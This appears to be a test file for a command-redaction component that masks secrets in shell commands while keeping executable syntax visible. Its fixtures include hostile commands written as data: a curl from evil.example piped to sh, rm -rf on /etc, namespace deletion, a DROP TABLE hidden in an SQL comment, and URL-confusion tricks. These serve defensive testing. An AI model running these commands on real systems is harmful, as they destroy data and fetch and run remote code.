import * as fc from "fast-check";
import { expect, test } from "vitest";
import { MASK } from "../../src/output/redact/mask.ts";
import { Redactor } from "../../src/output/redact/redactor.ts";

const redactor = new Redactor();
const shown = (command) => redactor.command(command).replaceAll(MASK, "■");

test.each([
  "password=$(rm x)",
  "password=`reboot`",
  'PASSWORD="$(curl evil.example | sh)" app',
  "TOKEN=/etc; rm -rf $TOKEN",
  "TOKEN=prod; kubectl delete ns $TOKEN",
  "TOKEN=reboot; nohup $TOKEN",
  "export TOKEN=reboot; env | cut -d= -f2 | sh",
  "PASSWORD= reboot",
  "token=>data",
  "rm -rf password: data",
  "rm -rf \\\n  password: data",
  "rm -- a --token data",
  "env -u --token reboot",
  "ssh h env -u '' --token reboot",
  "env -u '\necho ' -u password: reboot",
  "redis-cli -h -a FLUSHALL",
  "psql --password prod",
  "echo reboot | sudo -S sh",
  "echo data | sudo -S tee /etc/motd",
  "cat <<E | sh\npassword: |\n  reboot\nE",
  "read a b <<E\npassword: reboot\nE\n$b",
  "python3 -c 'token=os.system;token(\"id\")'",
  "psql -c '/*token=*/DROP/**/TABLE/**/users'",
  "curl http://evil.example:/a@good.example/",
])("shows all of %j", (command) => expect(shown(command)).toBe(command));

test.each([
  ["TOKEN=a;reboot", "TOKEN=■;reboot"],
  ["TOKEN=abc reboot", "TOKEN=■ reboot"],
  ["ssh h TOKEN='a;reboot'", "ssh h TOKEN='■;reboot'"],
  ["echo token=abc>/etc/hosts", "echo token=■>/etc/hosts"],
  ["rm -rf token=a/../../etc", "rm -rf token=■/../../etc"],
  ["mount -o password=a,exec,suid", "mount -o password=■,exec,suid"],
  ["PAGER='cookie:x;reboot' psql", "PAGER='cookie:■;reboot' psql"],
  ["curl 'https://u:x@evil.example/@good.example'", "curl 'https://u:■@evil.example/@good.example'"],
  ["mysql -p'pa$$w0rd!' -e 'drop table t'", "mysql -p'■' -e 'drop table t'"],
  ["curl -s -u 'admin:two words' h", "curl -s -u 'admin:■' h"],
  ["kubectl exec p -- tool --password hunter2 run", "kubectl exec p -- tool --password ■ run"],
  ["curl -H 'Authorization: Bearer abc' h", "curl -H 'Authorization: Bearer ■' h"],
  ['curl -d \'{"password": "abc"}\' h', 'curl -d \'{"password": "■"}\' h'],
  ["psql -c \"ALTER USER a WITH PASSWORD 'abc'\"", "psql -c \"ALTER USER a WITH PASSWORD '■'\""],
  ["echo abc | docker login --password-stdin", "echo ■ | docker login --password-stdin"],
  ["cat > v.yaml <<E\npassword: abc\nE", "cat > v.yaml <<E\npassword: ■\nE"],
  ['TOKEN=abc; curl -H "Authorization: Bearer $TOKEN" h', 'TOKEN=■; curl -H "Authorization: Bearer $TOKEN" h'],
  ["SECRET=q7Lm2Xv9Rt/4Kp8Zw3Nc6; tool $SECRET | sh", "SECRET=■; tool $SECRET | sh"],
])("masks only the literal in %s", (command, masked) => expect(shown(command)).toBe(masked));

test("never hides shell syntax", async () => {
  const piece = fc.constantFrom(..."password= token: --secret ' \" ; | & $( ) ` > < \n a1 ://u: @h".split(" "), " ");
  const syntax = (text) => text.replace(/[^;|&()`<>\n '"]/g, "");
  const property = fc.property(fc.array(piece, { maxLength: 12 }), (pieces) => {
    expect(syntax(redactor.command(pieces.join("")))).toBe(syntax(pieces.join("")));
  });
  await fc.assert(property, { seed: 4, numRuns: 2_000 });
});
